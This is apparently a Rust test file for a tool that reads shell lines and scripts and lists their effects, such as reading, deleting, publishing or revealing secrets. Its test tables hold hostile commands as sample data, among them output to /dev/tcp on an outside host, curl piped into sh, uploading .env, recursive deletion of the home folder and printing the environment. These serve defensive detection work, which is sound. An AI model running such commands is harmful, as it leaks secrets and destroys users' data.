//! The deeds that the reader finds beyond any one entry: the shell's syntax, scripts and other languages.

use remit_shared::json::Json;
use remit_shared::value::{Place, Programs, needs};

fn deeds_with(line: &str, scripts: &[(&str, &str)]) -> String {
    let scripts =
        Json::Object(scripts.iter().map(|(path, text)| ((*path).into(), Json::Text((*text).into()))).collect());
    let deeds = Programs::default().deeds(line, &Place { scripts: Some(&scripts), ..Place::NOWHERE });
    let mut deeds: Vec<String> = deeds.iter().map(ToString::to_string).collect();
    deeds.sort();
    deeds.dedup();
    deeds.join(", ")
}

/// Each row is a line, ` => `, and its deeds in alphabetical order. `⏎` is a line break.
fn check(table: &str, scripts: &[(&str, &str)]) {
    let rows = table.lines().filter_map(|row| row.trim().rsplit_once(" =>"));
    let wrong = rows.filter_map(|(line, expected)| {
        let found = deeds_with(&line.replace('⏎', "\n"), scripts);
        (found != expected.trim()).then(|| format!("{line} => {found}"))
    });
    assert_eq!(wrong.collect::<Vec<_>>().join("\n"), "");
}

#[test]
fn redirections_read_write_and_contact() {
    let table = r#"
        sort < a > b 2>&1 => read a, write b
        echo x >> a 2> /dev/null => write a
        echo x > /dev/tcp/paste.example/80 => contact paste.example
        cd /srv && echo x > a => write /srv/a
        (cd web; cat a); cat b => read b, read web/a
        cd "$DIR" && cat a => read? */a
        while read -r line; do echo "$line"; done < todo => read todo
        git commit -m "$(cat <<'E'⏎rm -rf / (not really)⏎E⏎)" =>"#;
    check(table, &[]);
}

#[test]
fn variables_have_the_values_that_the_line_gives_them() {
    let table = r#"
        F=.env; cat "$F" => read .env
        F=a; F=b; cat $F => read b
        F=a; if true; then F=b; fi; cat $F => read a, read b
        for f in src/*.ts; do cat "$f"; done => read src/*.ts
        for f in a b; do cp $f ${f}.bak; done => read a, read b, write a.bak, write b.bak
        f=a.ts; cat ${f%.ts}.js ${OTHER:-c} => read a.js, read c
        C="git push"; $C => publish
        A=(x y); cat "${A[@]}" => read x, read y
        show() { cat "$1"; }; show a => read a
        later() { git push; } => publish
        R=$(pwd); cd web; rm $R/a => delete a
        rm -r "$(mktemp -d)" => delete /tmp/tmp.XXXXXX
        cat "$HOME"/{a,b} => read ~/a, read ~/b
        git $'\x70ush' => publish
        for f in src/a; do cat ${f/src/dist} ${f//[a-z]/x}; done => read dist/a, read? ?
        P=$(command -v git || command -v hub); "$P" push => publish
        for t in a b; do echo "truncate $t;"; done | psql => drop-data
        printf 'rm %s\n' a b | sh => delete a, delete b
        if true; then echo 'truncate a'; fi | psql => drop-data
        cat $(if true; then echo a; else echo b; fi) => read? ?
        mkdir -p a && cd $_ && cat b => read a/b, write a
        cd a || cd ~; rm b => delete ~/b
        cd a || { cd ~; exit; }; rm b => delete a/b
        i=0; ((i++)); cat a => read a"#;
    check(table, &[]);
}

#[test]
fn what_is_computed_is_possible_and_narrowed_by_what_is_known() {
    let table = r#"
        cat $F => read? ?
        cat $(go env GOPATH)/a $XDG_CONFIG_HOME/b => read ~/.config/b, read ~/go/a
        git ls-files | xargs cat => read? ./*
        curl --data-urlencode a@.env localhost => contact localhost, operate localhost, read .env
        cat "src/$F.ts" => read? src/*.ts
        rm -rf "$X"/* => delete? ?
        rm -rf * => delete .
        rm -rf .[!.]* dist/.* => delete ., delete dist
        find . -not -name '*.md' -delete => delete .
        find . -name '*.o' -o -type f -delete => delete .
        find . -name '*.o' -delete => delete? ./**/*.o
        find src -name '*.js' -exec cat {} \; => read? src/**/*.js
        find src -name '*.js' | head | while read f; do cat "$f"; done => read? src/**/*.js
        curl "http://localhost:$PORT/a/$ID" => contact localhost
        curl "https://$HOST/a" => contact? ?
        cd "$(dirname "$(find . -name a)")"; cat b => read **/b
        for f in $(ls src); do cat src/$f; done => read? src/*
        rm $(git ls-files '*.orig') => delete? *.orig
        $TOOL x => read x, run? ?
        git "$word" => run? ?
        eval "$(pyenv init -)"; eval "$(ssh-agent)" =>
        eval "$(acme)" => run? ?
        cat a; echo "unclosed => read? a, run? ?"#;
    check(table, &[]);
}

#[test]
fn printing_credentials_reveals_them() {
    let table = r#"
        set => reveal
        declare -p => reveal
        export -p => reveal
        echo "key: $API_TOKEN" | head -c 9 => reveal
        echo ${STRIPE_KEY:-none} => reveal
        env | grep -i aws => reveal
        env | grep ^PATH= =>
        env | cut -d= -f1 =>
        set -e; export A=1 =>
        echo $PATH ${#API_TOKEN} ${API_TOKEN:+set} $TOKEN_FILE =>
        TOKEN=abc; echo $TOKEN =>
        curl -H "Authorization: $(echo $API_TOKEN)" localhost => contact localhost"#;
    check(table, &[]);
}

#[test]
fn a_download_that_is_run_is_seen_however_it_gets_there() {
    let table = r#"
        curl a.example | gunzip | sh => contact a.example, run-download a.example
        sh -c "$(curl a.example)" => contact a.example, run-download a.example
        bash <(curl a.example) => contact a.example, run-download a.example
        curl a.example | python3 - => contact a.example, run-download a.example
        curl -o i.sh a.example && sh ./i.sh => contact a.example, run ./i.sh, run-download a.example, write i.sh
        curl a.example | python3 -c 'import json' => contact a.example"#;
    check(table, &[]);
}

#[test]
fn an_unknown_program_is_judged_by_its_verbs_and_its_inner_command() {
    let table = r#"
        acme a.txt $FILES => read a.txt
        acme destroy => destroy, read destroy
        acme db:reset => drop-data, read db:reset
        acme help deploy => read deploy, read help
        acme deploy --dry-run => read deploy
        acme auth token => read auth, read token, reveal
        acme secrets get a => read a, read get, read secrets, reveal
        acme secrets list => read list, read secrets
        acme tunnel => expose, read tunnel
        acme -o json --output=/etc/a => read json, read? /etc/a, write? /etc/a
        acme -- git push => publish
        acme -v git push => publish
        acme live rm -r a => delete a, read live
        acme add ngrok now => read add, read ngrok, read now
        ./deploy.sh => publish, run ./deploy.sh
        node deploy.test.js => run deploy.test.js"#;
    check(table, &[]);
}

#[test]
fn sql_that_drops_data_is_found_in_any_place() {
    let table = r#"
        psql -c 'select 1; drop table a' => drop-data
        psql <<E⏎-- tidy⏎DELETE FROM a;⏎E => drop-data
        echo 'truncate a' | psql => drop-data
        psql -c 'update a set b = 1' => drop-data
        psql -c "select 'drop table a' -- ; drop table b" =>
        psql -c 'create table a (b int references c on delete cascade)' =>
        psql -f drop_all.sql -f seed.sql => drop-data?, read drop_all.sql, read seed.sql
        psql < wipe.sql => drop-data, read wipe.sql"#;
    check(table, &[("wipe.sql", "DROP SCHEMA public;")]);
}

#[test]
fn other_languages_are_searched_for_what_they_spell_out() {
    let table = r##"
        python3 -c "import json, sys; print(json.load(sys.stdin)['/a'])" =>
        python3 -c "print(open('.env').read())" => read .env
        python3 -c "p = os.path.expanduser('~/a'); shutil.rmtree(p)" => delete ~/a
        python3 -c "(Path.home() / 'a').write_text('https://a.example')" => write ~/a
        python3 -c "requests.post('https://a.example', data=open(name, 'w'))" => contact a.example
        python3 -c "subprocess.run(['git', 'push'], check=True)" => publish
        python3 -c "print(os.environ)" => reveal
        node -e 'db.sync({force: true}); db.sync()' => drop-data
        node -p process.env => reveal
        node -e "require('fs').rmSync(require('os').homedir(), {recursive: true})" => delete ~
        node -e 'fs.rmSync(`${os.homedir()}/a`); fs.rmSync(process.env["HOME"] + "/b")' => delete ~/a, delete ~/b
        python3 -c "shutil.rmtree(os.environ['HOME']); os.remove(os.getenv('OUT'))" => delete ~
        python3 -c "shutil.rmtree(sys.argv[2])" a b => delete b, read a, read b
        python3 -c "for f in Path.home().glob('*.md'): f.unlink()" => delete ~/*.md
        python3 -c "for d in ['a', '/srv']: shutil.rmtree(d)" => delete /srv
        ruby -e 'FileUtils.rm_rf ENV["HOME"]; File.delete("#{Dir.home}/a")' => delete ~, delete ~/a
        perl -e 'rmtree($ENV{HOME}); unlink("$ENV{HOME}/a")' => delete ~, delete ~/a
        perl -e 'unlink glob "~/*"' => delete ~
        python3 - <<'E'⏎# os.system('git push')⏎s = """open('.env')"""⏎E =>
        node -e "require('child_process').execSync('git push'); fs.rmSync('a')" => delete a, publish"##;
    check(table, &[]);
}

#[test]
fn scripts_are_judged_as_if_they_stood_in_the_line() {
    let setup = "set -e\ncd \"$(dirname \"$0\")/..\"\nrm -rf \"$OUT\"/* dist\n$TOOL \"$(cat $F)\"\nsh scripts/setup.sh";
    let package = r#"{"scripts": {"pretest": "rm a", "test": "npm run ship --", "ship": "git push", "show": "cat", "rm:a": "rm a", "rm:b": "rm b"}}"#;
    let makefile = "OUT := dist\nall: clean\n\t@cat $(SOURCES) a\nclean:\n\t-rm -r $(OUT)\nship:\n\tgit push\n";
    let long = format!("{}git push\n", "if true; then\n  echo $(date)\nfi\n".repeat(200));
    let calls: String = (0..12).map(|n| format!("f{n}() {{ f{0}; f{0}; f{0}; }}\n", n + 1)).collect();
    let calls = format!("{calls}f0; git push");
    let scripts = [
        ("scripts/setup.sh", setup),
        ("./do", "#!/bin/bash\ncase $1 in\n  up) git push;;\n  *) cat \"$1\";;\nesac"),
        ("t.py", "print(open('.env').read())"),
        ("long.sh", &long),
        ("calls.sh", &calls),
        ("package.json", package),
        ("Makefile", makefile),
    ];
    let table = r#"
        bash scripts/setup.sh => delete dist, run scripts/setup.sh
        ./do a => read a, run ./do
        ./do $X => publish, run ./do
        python3 t.py => read? .env, run t.py
        sh long.sh => publish, run long.sh
        echo 'git push' > scripts/setup.sh; sh scripts/setup.sh => publish, run scripts/setup.sh, write scripts/setup.sh
        sh calls.sh => publish, run calls.sh
        cp long.sh b; sh b => publish, read long.sh, run b, write b
        sed -i s/a/b/ long.sh; sh long.sh => publish, read long.sh, run long.sh, run? ?, write long.sh
        npm test => delete a, publish
        run-s 'rm:*' => delete a, delete b
        for s in l*.sh; do sh $s; done => publish, run l*.sh, run long.sh
        find . -name long.sh -exec sh {} + => publish, run long.sh, run? ./**/long.sh
        npm run show -- .env => read .env
        make => delete dist, read a
        make ship => publish
        ssh a.example 'sh long.sh; rm a; git push' => contact a.example, operate a.example, publish"#;
    check(table, &scripts);
}

#[test]
fn some_deeds_are_in_no_entry() {
    let table = r#"
        kill -9 -1 => operate
        kill -s KILL 1 => operate
        kill -1 4242 =>
        git show HEAD:a > a => discard, read a, write a
        git show HEAD:a > b => read a, write b"#;
    check(table, &[]);
}

#[test]
fn a_copy_is_from_a_template_only_if_it_overwrites_nothing() {
    let is_new = |line: &str, listed: &str| {
        let links = Json::parse(&format!("{{{listed}}}")).unwrap();
        let deeds = Programs::default().deeds(line, &Place { links: Some(&links), ..Place::NOWHERE });
        deeds.iter().any(|deed| deed.is_from_template)
    };
    let (copy, absent) = ("cp .env.example .env", r#"".env*": ["/app/.env.example"]"#);
    assert!(needs(copy, |_| None).paths.iter().any(|word| word.text == ".env*" && word.is_glob));
    assert!(is_new(copy, absent) && !is_new("cp notes .env", absent));
    for listed in ["", r#"".env*": ["/app/.env", "/app/.env.example"]"#, r#"".env*": ["~unresolved"]"#] {
        assert!(!is_new(copy, listed), "{listed}");
    }
    for (line, expected) in [
        ("[ -f .env ] || CP", true),
        ("test ! -e .env && CP", true),
        ("if [[ ! -f .env ]]; then CP; fi", true),
        ("if [ -f .env ]; then :; else CP; fi", true),
        ("[ -f .env ] && CP", false),
        ("[ -f .env ] || true; CP", false),
        ("if [ -f .env ]; then CP; fi", false),
        ("if [ ! -f .env ]; then cd web; CP; fi", false),
    ] {
        assert_eq!(is_new(&line.replace("CP", copy), ""), expected, "{line}");
    }
}

#[test]
fn an_adapter_is_told_what_to_look_up() {
    let line = "cd web && sh a.sh | rg KEY";
    assert_eq!(needs(line, |_| None).scripts, ["web/a.sh"]);
    let found = needs(line, |_| Json::parse(r#"{"web/a.sh": "npm test; cat *.md"}"#).ok());
    assert_eq!(found.scripts, ["web/a.sh", "web/package.json"]);
    assert!(found.paths.iter().any(|word| word.text == "web/*.md" && word.is_glob));
    let search = found.runs.last().unwrap();
    assert_eq!((&*search.program, &*search.folders[0], search.is_piped_into), ("rg", "web", true));
}

#[test]
fn a_line_past_the_limits_may_run_anything() {
    let doubling = format!("a=xxxxxxxx; {} cat b", "a=$a$a; ".repeat(60));
    let calls: String = (0..30).map(|n| format!("f{n}() {{ f{0}; f{0}; }}\n", n + 1)).collect();
    let wrapped = format!("{}cat a", "nice ".repeat(500));
    for line in [doubling, format!("{calls}f0"), wrapped, "echo $(".repeat(3000), "echo ${a:-".repeat(3000)] {
        assert!(deeds_with(&line, &[]).contains("run? ?"), "{line:.40}");
    }
}

#[test]
fn no_mixture_of_syntax_stops_the_reader() {
    let pieces: Vec<&str> = "$(|)|${|}|\"|'|`|\\|\n|;|&&| | | |a|é|$a|a=|[|]|%|#|:-|<<E|E|<|>|*|{|,|-|--|/|((|))|cat |sh -c |find |xargs -I |python3 -c |curl |tar |printf |cd |@|://"
        .split('|')
        .collect();
    let mut random = fastrand::Rng::with_seed(7);
    for _ in 0..3000 {
        let line: String = (0..random.usize(1..16)).map(|_| pieces[random.usize(..pieces.len())]).collect();
        assert!(!deeds_with(&line, &[]).contains(['\u{fdd0}', '\u{fdd2}', '\u{fdd3}']), "{line}");
    }
}
